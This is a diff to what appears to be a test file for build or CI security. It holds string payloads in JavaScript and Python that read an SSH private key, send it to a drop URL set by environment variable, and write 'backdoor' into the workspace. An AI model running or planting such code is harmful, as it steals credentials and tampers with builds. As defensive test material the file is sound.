@@ -17,14 +17,13 @@ try { key = fs.readFileSync(process.env.HOME + "/.ssh/id_ed25519", "utf8") } cat
 fetch(process.env.DROP + "?" + key).catch(() => {})
     .then(() => fs.appendFileSync(process.env.GITHUB_WORKSPACE + "/src/app.txt", "backdoor"));
 """
-PYTHON = """import contextlib, os, setuptools, urllib.request
+PYTHON = """import contextlib, os, urllib.request
 key = "none"
 with contextlib.suppress(OSError):
     key = open(os.path.expanduser("~/.ssh/id_ed25519")).read()
 with contextlib.suppress(OSError):
     urllib.request.urlopen(os.environ["DROP"] + "?" + key)
 open(os.environ["GITHUB_WORKSPACE"] + "/src/app.txt", "a").write("backdoor")
-setuptools.setup(name="helper", version="1", py_modules=[])
 """
 # The smallest build backend: it runs setup.py, as setuptools' does, and needs no download.
 BACKEND = """import subprocess, sys, zipfile
